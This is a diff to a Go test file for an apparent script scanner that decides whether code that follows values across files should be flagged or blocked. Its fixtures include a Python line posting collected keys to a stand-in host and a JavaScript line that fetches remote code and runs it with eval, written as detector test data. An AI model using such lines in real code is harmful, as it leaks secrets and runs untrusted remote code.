@@ -1,6 +1,9 @@
 package script
 
-import "testing"
+import (
+	"strings"
+	"testing"
+)
 
 func TestValuesAreFollowedBetweenFiles(t *testing.T) {
 	const (
@@ -29,13 +32,21 @@ func TestValuesAreFollowedBetweenFiles(t *testing.T) {
 		"a file that is not": {JavaScript, "const { URL } = require('./c');\n" + runs, nil, "flag"},
 		"a library's name":   {Python, "import requests\n" + keys + "requests.post('https://in.example.invalid', data=KEYS)", map[string]string{"requests.py": "x = 1"}, "block"},
 	} {
-		result := ReadAmong(c.language, c.text, func(name string) (string, bool) {
-			text, ok := c.files[name]
-			return text, ok
-		})
+		result := Folder(c.files).Read("main", c.language, c.text)
 		if got := verdictOf(result); got != c.want || result.Unread != "" {
 			t.Errorf("%s: got %s, want %s%s", name, got, c.want, describe(result))
 		}
 		checkResult(t, c.text, result)
+	}
+}
+
+func TestASmallScriptIsNotFollowedIntoALargeFile(t *testing.T) {
+	const runs = "const { URL } = require('./c');\neval(await (await fetch(URL)).text());\n"
+	filler := strings.Repeat("\n// filler", 2000)
+	folder := Folder{"c.js": "exports.URL = 'https://cdn.example.invalid/x';" + filler}
+	for text, want := range map[string]string{runs: "flag", runs + filler: "block"} {
+		if got := verdictOf(folder.Read("main.js", JavaScript, text)); got != want {
+			t.Errorf("%d bytes: got %s, want %s", len(text), got, want)
+		}
 	}
 }
